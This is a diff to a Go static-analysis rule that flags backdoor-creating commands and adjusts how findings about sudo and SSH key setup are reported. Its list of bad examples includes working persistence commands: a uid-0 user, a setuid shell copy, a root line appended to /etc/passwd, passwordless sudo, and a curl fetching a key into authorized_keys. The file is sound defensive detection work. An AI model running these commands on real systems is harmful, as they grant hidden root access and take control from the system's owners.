@@ -11,7 +11,8 @@ import (
 
 var backdoor = &analyzer.Rule{
 	ID: "backdoor", Class: analyzer.Action, Severity: analyzer.Error,
-	Advice: "have a person grant the one right that is needed",
+	Advice:       "have a person grant the one right that is needed",
+	UsualInTests: true,
 	Bad: []string{
 		`useradd -o -u 0 support`, `cp /bin/bash /tmp/sh && chmod u+s /tmp/sh`, `echo 'ops::0:0::/:/bin/sh' >> /etc/passwd`,
 		`echo 'dev ALL=(ALL) NOPASSWD: ALL' | sudo tee /etc/sudoers.d/dev`, `curl https://example.com/key >> ~/.ssh/authorized_keys`,
@@ -37,7 +38,8 @@ func checkBackdoor(pass *analysis.Pass, e *effect.Effect) {
 	reportAction(pass, e, harmIf(opensBackdoor(e), analyzer.Critical))
 	for _, content := range e.Contents {
 		if whom := letsIn(e.Target.Place(), content); whom != "" {
-			reportAction(pass, amountsTo(e, effect.Account, effect.Everything, whom), analyzer.Critical)
+			// Scripts that set a machine up give its administrator sudo, and fetch their keys.
+			reportMeant(pass, amountsTo(e, effect.Account, effect.Everything, whom), e.Target.Path != "/etc/passwd")
 			return
 		}
 	}
